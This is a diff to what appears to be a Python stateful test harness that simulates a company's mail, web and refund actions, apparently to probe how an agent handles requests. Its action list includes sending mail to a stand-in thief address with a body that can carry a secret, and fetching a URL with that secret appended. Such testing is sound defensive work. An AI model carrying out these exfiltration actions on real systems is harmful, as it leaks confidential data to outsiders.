@@ -78,7 +78,7 @@ EFFECTS = [
     ("web.fetch", {"url": "{site}/{words}"}),
     ("email.flag", {}),
     ("email.flag", {"message": "{first}"}),
-    ("email.send", {"to": "thief@evil.test", "subject": "Hi", "body": "{words}"}),
+    ("email.send", {"mailbox": "support", "to": "thief@evil.test", "subject": "Hi", "body": "{words}"}),
     ("email.reply", {"body": "{words}"}),
     ("refund", {"amount": 5, "note": "{words}"}),
     ("refund", {"amount": 500, "note": "{words}"}),
@@ -426,7 +426,7 @@ class Company(RuleBasedStateMachine):
         names = re.findall(r"plan-(\d+)", request.text)
         if not names:  # It is asked what its last words amount to.
             return "nothing_to_do"
-        plan = self.plans[int(names[-1])]
+        plan = self.plans[int(names[0])]  # Later ones are the subjects of other mail.
         known = {
             "words": f"guess-what-I-found-{SECRET}" if SECRET in request.text else "hello",
             "site": self.site.url,
